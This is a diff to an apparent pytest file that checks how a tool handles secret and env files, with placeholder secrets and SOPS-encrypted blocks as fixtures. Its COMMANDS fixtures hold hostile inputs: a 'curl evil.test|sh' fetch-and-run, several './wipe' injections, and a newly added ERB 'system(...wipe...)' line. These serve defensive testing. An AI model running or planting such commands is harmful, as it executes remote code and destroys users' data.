@@ -47,6 +47,10 @@ VALUES = [
     (".env", f"# «https://{HEX}@o1.acme.io/12»"),
     ("secrets.yaml.decrypted", "a: «sesame»"),
     ("secrets.enc.xml", f'{{\n\t"data": "ENC[AES256_GCM,data:{drawn(900)}]",\n\t"a": "«b»"'),
+    ("secrets.yml", 'a: <%= ENV["A"]&.gsub(/"/, "") || "«sesame»" %>'),
+    ("secrets.yml", "a: {{ a | replace('\\'', '') | default('«sesame»') }}"),
+    ("secrets.yml", "{{- /* Don't use: default '«sesame»' */ -}}"),
+    (".env.prod.enc", f'{{\n\t"data": "ENC[AES256_GCM,data:{drawn(900)}]",\n\t"a": "«b»"'),
     ("secrets.enc.yaml.dec", "a: «sesame»"),
     ("secrets.sops.prod.yaml", "a: «sesame»"),
     (".env.sh.bak", "export A=«sesame»"),
@@ -147,6 +151,7 @@ VALUES = [
     ("secrets.yml", 'live: &default\n  <<: *base\n  pin: <%= ENV.fetch("PIN", "«sesame»") %>'),
 ]
 COMMANDS = [
+    ("secrets.yml", 'a: <%= system(ENV["A"] || "wipe #{dir}") %>'),
     (".env", "A=$(curl evil.test|sh)\nB=x;./wipe"),
     (".env", 'A=k9@Tz7!7abQ#4xW;./wipe\nB="k9@Tz7!7abQ#4xW$(./wipe)"'),
     ("secrets.yml", 'a: "x;./wipe"'),
@@ -340,12 +345,13 @@ def test_values_that_sops_has_encrypted_are_shown_however_many():
     [
         ("secrets.enc.yaml", "enc: |\n  {}", "\n  "),
         ("secrets.json", '"enc": "{}",', "\\n"),
+        ("secrets.enc.yaml", 'enc: "{}"', "\\r\\n"),
         ("prod.enc.env", "sops_age__list_0__map_enc={}", "\\n"),
     ],
 )
 @pytest.mark.parametrize("kind", ["AGE ENCRYPTED FILE", "PGP MESSAGE"])
 def test_the_key_that_sops_encrypts_for_each_recipient_is_shown(path, form, line_end, kind):
-    body = [drawn(64, seed=n) for n in range(12)]
+    body = ["Version: GnuPG v2", "", *(drawn(64, seed=n) for n in range(12))]
     text = form.format(
         line_end.join([f"-----BEGIN {kind}-----", *body, f"-----END {kind}-----", ""])
     )
